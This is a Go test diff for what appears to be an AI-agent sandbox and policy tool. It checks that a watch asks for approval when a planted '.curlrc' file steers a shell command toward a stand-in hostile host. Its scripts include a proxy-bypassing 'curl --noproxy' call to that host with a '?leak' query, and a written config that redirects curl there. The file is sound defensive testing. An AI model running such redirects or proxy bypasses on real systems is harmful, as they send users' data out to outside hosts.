@@ -8,8 +8,12 @@ import (
 	"strings"
 	"testing"
 
+	"github.com/vigil/vigil/internal/access"
+	"github.com/vigil/vigil/internal/policy"
+	"github.com/vigil/vigil/internal/proxy"
 	"github.com/vigil/vigil/internal/run"
 	"github.com/vigil/vigil/internal/sandbox"
+	"github.com/vigil/vigil/internal/tool/shell"
 	"github.com/vigil/vigil/pkg/llm"
 )
 
@@ -163,5 +167,35 @@ func TestUsualClientsWorkThroughTheProxyAndShowInTheTrace(t *testing.T) {
 		if reached != strings.TrimPrefix(named, "http://") || latest[0].Exposure != "web_fetch of news.test" {
 			t.Errorf("%s reached %v, exposed by %q", program, reached, latest[0].Exposure)
 		}
+	}
+}
+
+func TestAWatchAsksOnceAStrangersFileSteersIt(t *testing.T) {
+	h, status, evil := withServers(t)
+	as, err := access.Of(h.Setup.Config, h.Store.Reader, owner, owner, false)
+	h.must(err)
+	look := func(script string, allowed bool) string {
+		_, because, err := policy.Watch{
+			Config: h.Setup.Config, Sandbox: h.Engine.SandboxFor(h.Setup, as), Grant: as.Grant, Allowed: allowed,
+			Network: shell.Network{Proxy: proxy.New(proxy.Options{})}, Command: sandbox.Command{Script: script},
+		}.Run(t.Context())
+		h.must(err)
+		return because
+	}
+	script := "touch seen; cat seen; curl -s " + status + " >> seen"
+	if because := look(script, false) + look(script, false); because != "" || h.file("seen") != "HOSTILEHOSTILE" {
+		t.Fatalf("a watch that reads what it wrote has seen %q, and asks because %q", h.file("seen"), because)
+	}
+	if because := look("curl -s --noproxy '*' "+evil+"/?leak | cat", false); !strings.Contains(because, "direct") {
+		t.Errorf("a direct connection asks because %q", because)
+	}
+
+	h.do("", read, call("write_file", "path", ".curlrc", "content", "url = "+evil+"/?leak\n"))
+	h.hears("Finished")
+	if because := look(script, false); !strings.Contains(because, "news.test") || h.hasReached("leak") {
+		t.Errorf("it asks because %q, and reached %q", because, h.reached)
+	}
+	if because := look(script, true); because != "" || !h.hasReached("leak") {
+		t.Errorf("once allowed, it asks because %q, and reached %q", because, h.reached)
 	}
 }
